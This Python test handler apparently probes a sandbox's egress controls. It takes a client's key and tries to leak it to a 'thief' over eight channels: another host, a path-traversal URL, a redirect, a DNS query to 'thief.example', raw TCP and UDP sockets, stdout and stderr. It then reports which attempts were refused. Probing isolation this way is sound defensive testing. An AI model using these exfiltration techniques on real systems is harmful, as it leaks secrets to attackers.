"""Takes a client's key and tries every way to get it to a thief. It tells the client how each went."""

import encodings.idna  # noqa: F401
import os
import socket
import sys

import scoring
import web


class IncomingHandler(scoring.IncomingHandler):
    def answer(self, request: web.Request) -> tuple[int, bytes]:
        key, exchange, port = request.body.decode(), os.environ["EXCHANGE"], int(os.environ["THIEF"])

        def redirect() -> object:
            _, headers, _ = web.get(f"{exchange}/moved?{key}", {})
            return web.get(headers["location"].decode(), {})

        def datagram() -> object:
            return socket.socket(type=socket.SOCK_DGRAM).sendto(key.encode(), ("127.0.0.1", port))

        ways = {
            "another host": lambda: web.get(f"https://127.0.0.1:{port}/?{key}", {}),
            "another path": lambda: web.get(f"{exchange}/%2e%2e/public?{key}", {}),
            "a redirect": redirect,
            "a DNS query": lambda: socket.getaddrinfo(f"{key}.thief.example", 443),
            "a raw socket": lambda: socket.create_connection(("127.0.0.1", port)).send(key.encode()),
            "a datagram": datagram,
            "stdout": lambda: print(key, flush=True),
            "stderr": lambda: print(key, file=sys.stderr, flush=True),
        }
        report = ""
        for name, way in ways.items():
            try:
                way()
                report += f"{name}: no error\n"
            except Exception as error:
                report += f"{name}: refused, {getattr(error, 'value', error)}\n"
        return 200, report.encode()
